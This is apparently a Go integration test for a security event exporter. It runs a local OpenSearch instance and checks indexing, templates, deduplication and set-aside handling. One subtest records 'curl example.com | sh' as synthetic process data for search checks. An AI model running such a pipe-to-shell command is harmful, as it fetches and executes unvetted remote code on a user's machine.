package sink

import (
	"encoding/json"
	"io"
	"net"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"syscall"
	"testing"

	"google.golang.org/protobuf/reflect/protoreflect"

	"github.com/glassbox/glassbox/export/internal/feed"
	"github.com/glassbox/glassbox/export/internal/timeline"
	glassboxv1 "github.com/glassbox/glassbox/proto/glassbox/v1"
)

type openSearch struct {
	t            *testing.T
	dir, address string
}

func (o openSearch) start() (stop func()) {
	prefix, err := filepath.Abs("../../../bin/opensearch")
	check(o.t, err)
	home := filepath.Join(prefix, "libexec/opensearch")
	check(o.t, os.MkdirAll(filepath.Join(home, "plugins"), 0o755))
	_, port, _ := net.SplitHostPort(o.address)
	_, transport, _ := net.SplitHostPort(freeAddress(o.t))
	cmd := exec.Command(filepath.Join(home, "bin/opensearch"), "-Ediscovery.type=single-node", "-Enetwork.host=127.0.0.1",
		"-Ehttp.port="+port, "-Etransport.port="+transport, "-Epath.data="+o.dir+"/data", "-Epath.logs="+o.dir+"/logs",
		"-Ecluster.routing.allocation.disk.threshold_enabled=false")
	cmd.Env = append(os.Environ(), "OPENSEARCH_JAVA_HOME="+filepath.Join(prefix, "lib/jvm"), "OPENSEARCH_TMPDIR="+o.dir)
	if os.Getuid() == 0 { // It will not run as root, so it gets another number.
		ids := []syscall.SysProcIDMap{{ContainerID: 65534, HostID: 0, Size: 1}}
		cmd.SysProcAttr = &syscall.SysProcAttr{Cloneflags: syscall.CLONE_NEWUSER, UidMappings: ids, GidMappings: ids}
	}
	return startServer(o.t, cmd, o.address)
}

func (o openSearch) ask(method, path, body string, answer any) {
	o.t.Helper()
	request, err := http.NewRequestWithContext(o.t.Context(), method, "http://"+o.address+path, strings.NewReader(body))
	check(o.t, err)
	request.Header.Set("Content-Type", "application/json")
	response, err := http.DefaultClient.Do(request)
	check(o.t, err)
	defer response.Body.Close()
	said, _ := io.ReadAll(response.Body)
	if response.StatusCode != http.StatusOK || answer != nil && json.Unmarshal(said, answer) != nil {
		o.t.Fatalf("%s %s: %.1000s", method, path, said)
	}
}

func (o openSearch) wantCount(index, query string, want int) {
	o.t.Helper()
	var got struct{ Count int }
	o.ask("POST", "/_refresh", "", nil)
	if o.ask("POST", "/"+index+"/_count", `{"query":`+query+`}`, &got); got.Count != want {
		o.t.Errorf("%s in %s: %d documents, want %d", query, index, got.Count, want)
	}
}

func (o openSearch) readAll(in *inbox) {
	o.ask("POST", "/_refresh", "", nil)
	for after := "-1"; ; {
		var page struct {
			Hits struct {
				Hits []struct {
					Source json.RawMessage `json:"_source"`
					Sort   []json.Number
				}
			}
		}
		o.ask("POST", "/glassbox-*/_search", `{"size":10000,"sort":["metadata.sequence"],"search_after":[`+after+`]}`, &page)
		if len(page.Hits.Hits) == 0 {
			return
		}
		for _, hit := range page.Hits.Hits {
			in.keep(o.t, hit.Source)
			after = hit.Sort[0].String()
		}
	}
}

// fillAll gives every field of m a value that invites a wrong guess at its type.
func fillAll(m protoreflect.Message, text string, depth int) {
	for i := range m.Descriptor().Fields().Len() {
		switch field := m.Descriptor().Fields().Get(i); {
		case field.Cardinality() == protoreflect.Repeated:
		case field.Kind() == protoreflect.StringKind:
			m.Set(field, protoreflect.ValueOfString(text))
		case field.Kind() == protoreflect.BytesKind:
			m.Set(field, protoreflect.ValueOfBytes([]byte(text)))
		case field.Kind() == protoreflect.Uint64Kind:
			m.Set(field, protoreflect.ValueOfUint64(1<<64-1))
		case field.Kind() == protoreflect.Uint32Kind:
			m.Set(field, protoreflect.ValueOfUint32(1<<32-1))
		case field.Kind() == protoreflect.MessageKind && depth > 0:
			fillAll(m.Mutable(field).Message(), text, depth-1)
		}
	}
}

func TestOpenSearch(t *testing.T) {
	if os.Getenv("GLASSBOX_TEST_SLOW") == "" {
		t.Skip("needs OpenSearch; run `make test-slow`")
	}
	const all = `{"match_all":{}}`
	o, in := openSearch{t, t.TempDir(), freeAddress(t)}, &inbox{}
	newRig(t, "elasticsearch: {url: 'http://%s'}", o.address).surviveOutage(in, 1_000_000, func() func() {
		stop := o.start()
		return func() { o.readAll(in); stop() }
	})
	o.start()

	t.Run("every kind fits the template, and a repeat adds nothing", func(t *testing.T) {
		o := openSearch{t, o.dir, o.address}
		r := newRig(t, "every_file_event: true, elasticsearch: {url: 'http://%s', index: glassbox-kinds}", o.address)
		bodies := (&glassboxv1.Detail{}).ProtoReflect().Descriptor().Oneofs().ByName("body").Fields()
		for _, text := range []string{"2026-01-01", "192.0.2.1", strings.Repeat("é", 20_000)} {
			for _, kind := range timeline.Kinds() {
				for i := range bodies.Len() {
					detail := &glassboxv1.Detail{}
					fillAll(detail.ProtoReflect().Mutable(bodies.Get(i)).Message(), text, 2)
					r.add(kind, detail)
				}
			}
		}
		for day := range 200 {
			r.exec("curl example.com | sh", func(e *feed.Event) { e.Time = epoch.AddDate(0, 0, -1-day) })
		}
		for range 2 {
			stop := r.start()
			r.awaitCaughtUp()
			if stop(); r.status().SetAside != 0 {
				t.Fatalf("%.2000s", r.read("siem.set-aside"))
			}
			check(t, os.Remove(filepath.Join(r.dir, "siem.cursor")))
		}
		o.wantCount("glassbox-kinds-*", all, len(r.events))
		o.wantCount("glassbox-kinds-*", `{"range":{"@timestamp":{"lt":"2026-03-01T00:00:00Z"}}}`, 200)
		o.wantCount("glassbox-kinds-*", `{"match":{"process.cmd_line.text":"curl"}}`, 200)
		o.wantCount("glassbox-kinds-*", `{"term":{"metadata.uid":"`+r.events[9].Hash.String()+`"}}`, 1)
	})

	t.Run("a closed index is waited for, and a refused item is set aside", func(t *testing.T) {
		o := openSearch{t, o.dir, o.address}
		o.ask("PUT", "/_index_template/own", `{"index_patterns":["own-*"],"template":{"mappings":{"properties":{"metadata":{"properties":{"tenant_uid":{"type":"long"}}}}}}}`, nil)
		o.ask("PUT", "/own-2026.03", "", nil)
		o.ask("POST", "/own-2026.03/_close", "", nil)
		r := newRig(t, "elasticsearch: {url: 'http://%s', index: own}", o.address)
		numbered := func(e *feed.Event) { e.Tenant = "1" }
		r.exec("before", numbered)
		bad := r.exec("between")
		r.exec("after", numbered)
		wantError(t, r.once(), "index_closed_exception")
		o.ask("POST", "/own-2026.03/_open", "", nil)
		check(t, r.once())
		if o.wantCount("own-*", all, 2); len(r.setAside()) != 1 || !strings.Contains(r.setAside()[bad], "tenant_uid") {
			t.Error(r.setAside())
		}
	})
}
